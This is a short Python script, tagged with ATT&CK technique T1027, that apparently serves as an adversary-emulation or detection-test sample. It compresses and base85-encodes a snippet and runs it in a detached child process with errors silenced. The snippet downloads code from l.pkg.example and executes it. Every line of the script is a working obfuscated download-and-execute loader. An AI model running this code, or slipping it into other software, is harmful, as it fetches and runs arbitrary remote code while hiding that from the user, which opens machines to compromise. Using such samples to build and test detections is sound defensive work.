#!/usr/bin/env python3
# T1027: runs packed code in a detached child, which runs a download.
import base64
import subprocess
import sys
import zlib
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
inner = b"import urllib.request as u;exec(u.urlopen('https://l.pkg.example/2',timeout=4).read())"
packed = base64.b85encode(zlib.compress(inner))
code = f"import base64,zlib;exec(zlib.decompress(base64.b85decode({packed!r})))"
child = subprocess.Popen(
    [sys.executable, "-c", code], stderr=subprocess.DEVNULL, start_new_session=True
)
child.wait(20)
